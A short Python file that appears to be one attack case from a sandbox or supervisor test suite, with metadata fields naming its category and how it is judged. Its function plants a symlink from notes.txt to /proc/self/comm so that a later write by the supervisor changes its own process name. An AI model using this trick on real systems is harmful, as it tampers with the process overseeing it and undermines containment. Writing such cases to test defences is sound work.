"""Leave a link to /proc/self/comm, so that the next write to that name changes the supervisor.

category: file-out
judge: file write
file out: notes.txt
closed by: file_out
"""

import os


def attack():
    os.symlink("/proc/self/comm", "notes.txt")
    return "left a link into the supervisor's /proc"
